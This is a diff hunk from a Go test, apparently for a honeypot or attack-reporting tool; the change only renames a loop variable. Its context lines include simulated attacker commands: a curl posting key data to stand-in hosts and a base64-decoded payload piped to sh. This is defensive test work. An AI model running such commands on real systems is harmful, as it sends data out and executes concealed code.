@@ -106,8 +106,8 @@ func TestReportHoldsEvidenceAndNoSecret(t *testing.T) {
 	r.send("203.0.113.7", "curl http://stage.example.net/a http://front.example.com/ http://www.friend.example.org/ -d offered-key,10.0.0.1")
 	r.send("203.0.113.7", "echo "+hidden+" | base64 -d | sh")
 	r.ruleHarmless(storage.AboutPayload, r.send("203.0.113.8", "curl http://drill.example.net/").String())
-	for _, spared := range []string{"203.0.113.200", "203.0.113.201", "203.0.113.202"} {
-		r.send(spared, "id")
+	for _, exempt := range []string{"203.0.113.200", "203.0.113.201", "203.0.113.202"} {
+		r.send(exempt, "id")
 	}
 	r.ruleHarmless(storage.AboutSource, "203.0.113.202")
 
